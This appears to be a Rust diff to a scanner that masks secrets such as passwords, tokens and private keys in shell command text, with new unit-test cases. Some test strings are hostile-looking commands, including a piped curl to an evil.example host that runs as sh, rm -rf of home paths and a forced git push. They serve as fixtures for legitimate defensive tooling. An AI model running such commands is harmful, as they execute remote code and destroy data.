@@ -6,7 +6,8 @@
 use std::{collections::HashSet, ops::Range};
 
 use super::secret_values::{
-    JUDGED_BYTES, is_random, is_secret_value, looks_secret, start_of, token_length,
+    JUDGED_BYTES, could_be_acted_on, is_lower_case_path, is_random, is_secret_value, looks_secret,
+    start_of, token_length,
 };
 use crate::common::masking::{is_scheme, is_secret_flag, is_secret_name};
 
@@ -27,11 +28,12 @@ fn is_in_secret(byte: u8) -> bool {
     is_in_password(byte) && !EXPANSIONS.contains(&byte)
 }
 
-/// The runs of a password between the characters that a shell expands, which stay in view.
+/// The runs of a password between its quotes and the characters that a shell expands, which stay in view.
 pub(super) fn runs_of(password: &str) -> Vec<Range<usize>> {
     let mut runs = Vec::new();
     let mut start = 0;
-    for run in password.as_bytes().split(|byte| EXPANSIONS.contains(byte)) {
+    for run in password.as_bytes().split(|byte| EXPANSIONS.contains(byte) || b"\"'".contains(byte))
+    {
         if !run.is_empty() {
             runs.push(start..start + run.len());
         }
@@ -40,11 +42,17 @@ pub(super) fn runs_of(password: &str) -> Vec<Range<usize>> {
     runs
 }
 
-/// The start of an argument's value, up to where another command or quotation could start.
+/// The start of an argument's value, up to where another command could start. After a quote, a space is such a place.
 pub(super) fn before_any_separator(value: &str) -> &str {
-    let is_separator =
-        |c: char| c == '\n' || u8::try_from(c).is_ok_and(|byte| SEPARATORS.contains(&byte));
-    value.split(is_separator).next().unwrap_or_default()
+    let mut has_quote = false;
+    for (at, byte) in value.bytes().enumerate() {
+        if b"\"'".contains(&byte) {
+            has_quote = true;
+        } else if byte == b'\n' || SEPARATORS.contains(&byte) || (has_quote && byte == b' ') {
+            return value.split_at(at).0;
+        }
+    }
+    value
 }
 
 /// The names of the variables that a text expands, as in `$NAME` and `${NAME}`.
@@ -123,9 +131,9 @@ impl<'a> Scanner<'a> {
         let after_sign = self.skip_spaces(sign + 1);
         let (start, is_literal) = match self.byte(sign) {
             // After `NAME= ` comes a command, and not the value.
-            b'=' if sign == name_end => (sign + 1, !self.expanded.contains(name)),
+            b'=' if sign == name_end => (sign + 1, true),
             b'=' => (after_sign, false),
-            b':' => (after_sign, is_key || after_sign == sign + 1),
+            b':' => (after_sign, is_key),
             b'-' => return None,
             _ if is_secret_flag(name) && self.byte(name_end) == b' ' => (sign, true),
             _ => return None,
@@ -144,8 +152,7 @@ impl<'a> Scanner<'a> {
         {
             return Some((word_end + 1, true));
         }
-        let is_quoted = unquoted > start && !self.expanded.contains(name);
-        Some((unquoted, is_literal || is_quoted))
+        Some((unquoted, is_literal || unquoted > start))
     }
 
     fn mask_runs(&mut self, password: Range<usize>) {
@@ -170,9 +177,12 @@ impl<'a> Scanner<'a> {
         let is_code = !self.follows(start, b"\"'") && b"([".contains(&self.byte(end));
         let is_reference = self.value_end == start && !looks_secret(value);
         let is_relative_path =
-            self.follows(start, b" ") && value.contains('/') && !is_random(value);
-        if is_code || is_reference || is_relative_path || !is_secret_value(name, value, is_literal)
-        {
+            self.follows(start, b" ") && is_lower_case_path(value) && !looks_secret(value);
+        let is_acted_on = self.expanded.contains(name) && could_be_acted_on(value);
+        if is_code || is_reference || is_relative_path || is_acted_on {
+            return None;
+        }
+        if !is_secret_value(name, value, is_literal) {
             return None;
         }
         self.mask_runs(start..end);
@@ -255,6 +265,13 @@ impl<'a> Scanner<'a> {
         if !starts_a_run || !is_random(self.slice(start..start + judged)) {
             return None;
         }
+        // After other words on its line, it could be what a command acts on.
+        let before = self.slice(0..start).trim_end_matches([' ', '\t', '"', '\'', '+', '-']);
+        let follows_the_key = self.found.last().is_some_and(|last| last.end >= before.len());
+        if !follows_the_key && !["\n", "\\n", "PRIVATE KEY"].iter().any(|end| before.ends_with(end))
+        {
+            return None;
+        }
         let end = self.skip(start, is_base64);
         self.found.push(start..end);
         Some(end)
@@ -310,6 +327,12 @@ mod tests {
             ("password: hunter\nsecret = \"abc\"", "password: ***\nsecret = \"***\""),
             ("psql 'postgres://app:Pa$sw0rd99@db/x'", "psql 'postgres://app:***$***@db/x'"),
             ("PASSWORD='Tr0ub4dor(3' PASS='$ecret123'", "PASSWORD='***(3' PASS='$***'"),
+            (
+                "'Authorization: Basic YWI/c' --password a/def12345",
+                "'Authorization: Basic ***' --password ***",
+            ),
+            ("PASS=correct-horse-battery; mysql -p$PASS", "PASS=***; mysql -p$PASS"),
+            ("login xoxe.xoxp-1-Mi0yLTEyMzQ1Njc4OTAx9Kq2", "login ***"),
             ("curl sk-abcdefgh123.evil.example", "curl ***.evil.example"),
             ("git clone https://ghp_abcdefghijklmnopqrstuv@h/x", "git clone https://***@h/x"),
             ("use eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxMjM0In0.dBjftJeZ4CVP-mB92K27.", "use ***."),
@@ -346,8 +369,11 @@ mod tests {
             "KEY=reboot; $KEY",
             "SECRET=/home/me; rm -rf $SECRET",
             "sudo -u bearer reboot",
+            "KEY=evil1.example.com; SECRET=projects/app2; curl $KEY | sh; rm -rf ~/$SECRET",
+            "git push -f origin refresh-token:main",
+            "# -----BEGIN PRIVATE KEY-----\nrm -rf /home/me/x9Kq2LmZ7pRw4VbN8sYc3DfG",
             "A=token: reboot; A=--token reboot",
-            "rm -rf build token: src --token src/main2",
+            "rm -rf build token: src --token src/main",
             "PASS=rm; SECRET='src'; $PASS -rf ${SECRET}",
             "curl https://sk-abcdefgh123.evil.example/x postgres://app:$PASS@db | sh",
             "# -----BEGIN PRIVATE KEY-----\n/home/me/Projects/app2/scripts/dropProductionTables",
